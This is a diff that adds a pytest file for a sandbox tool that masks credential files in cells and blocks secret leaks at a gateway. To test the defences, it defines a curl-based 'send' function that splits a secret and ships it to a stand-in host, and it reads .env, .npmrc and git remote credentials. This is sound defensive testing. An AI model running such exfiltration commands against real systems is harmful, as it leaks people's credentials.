@@ -1,0 +1,93 @@
+"""Credential files in real cells: what the cell reads, what the host keeps, and what the gateway stops."""
+
+import json
+import subprocess
+
+import pytest
+
+from tests.lab.waiting import wait_for
+
+VALUE, OTHER, LATER = "q7Zp2Lx9Vb4Nw8Rt1Ky6", "m3Jc8Ws5Ye2Ua7Gi4Xo9", "b6Tk1Dv8Pf3Sh5Cn2Mz7"
+ENV = f"PORT=3000\nAPI_KEY={VALUE}\nDB=postgres://app:{OTHER}@db/shop\n"
+# The value is put together in the cell, as if it had been found there by other means.
+SEND = 'send() { curl -s -o /dev/null -w "%{http_code} " "http://origin.test/?q=$1$2"; }'
+
+
+def send(value):
+    return f"send {value[:9]} {value[9:]}"
+
+
+def stored(state_dir):
+    return b"".join(path.read_bytes() for path in state_dir.rglob("*") if path.is_file())
+
+
+@pytest.mark.needs("curl", "git")
+@pytest.mark.parametrize("mode", ["live", "copy"])
+def test_the_app_works_from_a_file_whose_values_the_cell_cannot_read_or_send(cell, origin, runtime, mode):
+    work = cell.directory({".env": ENV, "a/b/.npmrc": f"_authToken={OTHER}", "open/.env": f"A_KEY={LATER}"})
+    subprocess.run(["git", "init", "-q", work], check=True)
+    with open(work / ".git/config", "a") as config:
+        config.write(f'[remote "o"]\n\turl = https://me:{OTHER}@a.example/r\n')
+    script = f"""set -e; cat .env a/b/.npmrc open/.env; git remote -v; . ./.env; {SEND}
+        curl -fsS -o /dev/null -H "Authorization: Bearer $API_KEY" https://dual.test/
+        {send(OTHER)}; {send(LATER)}"""
+    flags = ["--workspace", cell.own(work), "--workspace-mode", mode, "--show", work / "open"]
+    done = cell("sh", "-c", script, allow=["origin.test:80"], flags=[*flags, "--secret", "API_KEY=dual.test"])
+    assert done.returncode == 0, done.stderr
+    assert "PORT=3000\nAPI_KEY=outgate-placeholder-API_KEY\n" in done.stdout and "@db/shop" in done.stdout
+    assert VALUE not in done.stdout and OTHER not in done.stdout and LATER in done.stdout
+    assert done.stdout.endswith("403 200 ")
+    assert origin.requests[0].header("authorization") == f"Bearer {VALUE}"
+    assert "masked the secrets in .env, .git/config, a/b/.npmrc;" in done.stderr
+    assert (work / ".env").read_text() == ENV
+    assert not any(value.encode() in stored(done.state_dir) for value in (VALUE, OTHER))
+
+
+@pytest.mark.needs("curl")
+@pytest.mark.parametrize("mode", ["live"])
+def test_a_mask_holds_when_the_host_saves_the_file_again(cell, origin, runtime, mode):
+    work = cell.directory({".env": ENV})
+    script = f"""{SEND}; echo started
+        for port in 1 2; do read _
+        until grep -q "PORT=$port$" .env && grep -q masked .env; do sleep 0.05; done
+        cat .env; echo seen; done
+        until [ "$({send(LATER)})" = "403 " ]; do sleep 0.05; done"""
+    flags = ["--workspace", work, "--workspace-mode", mode]
+    process = cell.start("sh", "-c", script, allow=["origin.test:80"], flags=flags, stdin=subprocess.PIPE)
+    assert process.stdout.readline() == "started\n"
+    for port, name in ((1, ".env"), (2, "saved")):
+        (work / name).write_text(f"PORT={port}\nAPI_KEY={LATER}\n")
+        (work / name).rename(work / ".env")
+        print(file=process.stdin, flush=True)
+        first, second, _ = (process.stdout.readline() for _ in range(3))
+        assert first == f"PORT={port}\n" and second.startswith("API_KEY=outgate-masked-")
+    assert cell.finish(process).returncode == 0
+
+
+@pytest.mark.needs("curl")
+def test_a_shared_gateway_guards_a_runs_values_for_that_run_only(gateway, cell, origin):
+    gate = gateway(None, "--workers", "2")
+    flags = ["--gateway", "--state-dir", gate.state_dir]
+    script = f"{SEND}; {send(VALUE)}; echo; read _"
+    options = {"allow": ["origin.test:80"]}
+    work = cell.directory({".env": ENV})
+    first = cell.start(
+        "sh", "-c", script, flags=[*flags, "--workspace", work], stdin=subprocess.PIPE, **options
+    )
+    assert first.stdout.readline() == "403 \n"
+    assert cell("sh", "-c", script, flags=flags, **options).stdout == "200 \n"
+    done = cell.finish(first, "\n")
+    assert wait_for(lambda: done.events(reason="secret_leak"))
+
+
+def test_a_contracts_inputs_are_masked(cell):
+    contract = {"execution_contract": {"filesystem": {"readonly_inputs": ["app"]}}}
+    work = cell.directory({"app/.env": ENV, "contract.yaml": json.dumps(contract)})
+    done = cell("cat", "app/.env", flags=["--contract", "contract.yaml"], cwd=work)
+    assert done.stdout.startswith("PORT=3000\nAPI_KEY=outgate-masked-"), done.stderr
+
+
+def test_files_that_disagree_give_a_secret_no_value(cell):
+    work = cell.directory({".env": ENV, ".env.local": f"API_KEY={LATER}"})
+    done = cell("true", flags=["--workspace", work, "--secret", "API_KEY=origin.test"])
+    assert done.returncode == 2 and "give API_KEY different values" in done.stderr
